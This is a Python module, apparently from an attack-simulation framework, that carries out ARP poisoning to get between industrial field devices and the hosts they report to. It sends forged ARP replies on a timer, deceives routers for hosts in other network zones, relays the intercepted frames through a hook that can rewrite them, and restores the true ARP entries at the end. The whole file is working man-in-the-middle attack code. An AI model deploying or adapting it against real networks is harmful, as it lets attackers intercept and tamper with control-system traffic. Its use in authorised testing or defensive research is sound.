"""Get between a field device and the host that it reports to, by ARP poisoning."""

import asyncio
from collections.abc import Callable
from typing import Annotated

from pydantic import Field

from attacks.frames import addresses, arp
from attacks.interface import Foothold

PoisonInterval = Annotated[
    float, Field(ge=0.2, le=30, description="Seconds between forged ARP replies.")
]
Forward = Callable[[bytes], None]


def pass_on(foothold: Foothold) -> Forward:
    """Relay a frame as it is."""
    return lambda frame: foothold.send(frame, relayed=True)


async def intercept(foothold: Foothold, interval_s: float, forward: Forward) -> None:
    """Hand `forward` each diverted frame, addressed to its true receiver, until the time is up."""
    own = foothold.mac(foothold.device)
    # In another zone, the partner is reached through a router, which is deceived in its place.
    macs = {victim.ip: foothold.mac(victim) for victim in foothold.victims}
    pairs, diverted = set(), dict[tuple[str, str], bytes]()
    for victim in foothold.victims:
        partner = foothold.partner(victim)
        near = foothold.next_hop(victim, partner)
        macs[near] = foothold.mac(partner)
        pairs |= {(victim.ip, near), (near, victim.ip)}
        for far in [partner] if near == partner.ip else foothold.devices:
            if foothold.next_hop(victim, far) == near:
                diverted |= {(victim.ip, far.ip): macs[near], (far.ip, victim.ip): macs[victim.ip]}

    def announcements(truthful: bool) -> list[bytes]:
        return [
            arp("is-at", sender=own, to=macs[a], claim=(b, macs[b] if truthful else own), target=a)
            for a, b in sorted(pairs)
        ]

    async def relay() -> None:
        async for frame in foothold.frames():
            if frame[:6] == own and (ends := addresses(frame)) in diverted:
                assert ends
                forward(diverted[ends] + own + frame[12:])

    async with asyncio.TaskGroup() as group:
        relaying = group.create_task(relay())
        lies = announcements(truthful=False)
        async for _ in foothold.ticks(1 / interval_s):
            for frame in lies:
                foothold.send(frame)
        # Linux ignores a change within a second of the last, so the truth is told more than once.
        for _ in range(3):
            for frame in announcements(truthful=True):
                foothold.send(frame)
            await asyncio.sleep(0.6)
        relaying.cancel()
